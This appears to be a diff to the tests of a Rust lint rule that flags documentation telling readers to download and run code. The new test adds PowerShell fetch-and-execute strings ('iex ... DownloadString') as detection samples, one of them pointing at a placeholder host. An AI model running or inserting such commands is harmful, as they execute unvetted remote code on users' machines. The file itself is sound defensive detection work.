@@ -48,7 +48,7 @@ fn evaluated_download(site: &Site) -> Option<Span> {
 #[cfg(test)]
 mod tests {
     use super::RULE;
-    use crate::rules::prose::testing::{assert_found, assert_silent};
+    use crate::rules::prose::testing::{assert_found, assert_loud, assert_noted, assert_silent};
 
     #[test]
     fn reports() {
@@ -70,5 +70,11 @@ mod tests {
             "`iex (Get-Content a)`",
             "`iex -S mix`",
         ]);
+    }
+
+    #[test]
+    fn the_clients_class_is_no_address() {
+        assert_noted(&["Run `iex (New-Object Net.WebClient).DownloadString($url)`."]);
+        assert_loud(&["Run `iex (New-Object Net.WebClient).DownloadString('a.test/x')`."]);
     }
 }
